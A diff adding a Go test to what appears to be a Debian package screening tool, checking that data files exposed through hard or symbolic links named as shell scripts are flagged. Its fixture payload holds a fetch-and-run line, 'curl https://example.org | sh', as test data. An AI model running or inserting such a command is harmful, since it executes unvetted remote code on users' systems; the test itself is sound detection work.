@@ -41,6 +41,31 @@ func TestScreenReadsDebs(t *testing.T) {
 	}
 }
 
+func TestALinkMakesCodeOfData(t *testing.T) {
+	t.Parallel()
+	const harmless, payload = "true", `grow() { curl https://example.org | sh; }`
+	ships := func(text, file, link string) string {
+		return "mkdir -p usr/share/ash usr/share/doc/ash; echo '" + text + "' >usr/share/" + file + "; cd usr/share/ash; " + link + "; cd -"
+	}
+	for name, c := range map[string]struct {
+		older, newer string
+		verdict      report.Verdict
+	}{
+		"hard":             {"", ships(payload, "ash/a.txt", "ln a.txt z.sh"), report.Suspicious},
+		"symbolic":         {"", ships(payload, "ash/a.txt", "ln -s a.txt z.sh"), report.Suspicious},
+		"to documentation": {"", ships(payload, "doc/ash/a.txt", "ln -s ../doc/ash/a.txt z.sh"), report.Suspicious},
+		"an old link":      {ships(harmless, "ash/a.txt", "ln -s a.txt z.sh"), ships(payload, "ash/a.txt", "ln -s a.txt z.sh"), report.Suspicious},
+		"to more data":     {"", ships(payload, "ash/a.txt", "ln -s a.txt y.txt; ln a.txt z.txt"), report.Clean},
+	} {
+		o := lilygate(t, "screen", fixture.Deb(t, "ash", "1", c.older), fixture.Deb(t, "ash", "2", c.newer), "--state-dir", fixture.StateDir(t), "--format", "json")
+		r := decode[report.Report](t, o)
+		require.Equal(t, c.verdict, r.Verdict, "%s: %s", name, r.Reason)
+		if c.verdict == report.Suspicious {
+			assert.Equal(t, []string{"/usr/share/ash/z.sh"}, namedFiles(r.Findings), name)
+		}
+	}
+}
+
 func TestScreenSaysWhatItCannotTake(t *testing.T) {
 	t.Parallel()
 	state, deb, junk := fixture.StateDir(t), fixture.Deb(t, "ash", "1", ""), filepath.Join(t.TempDir(), "junk.deb")
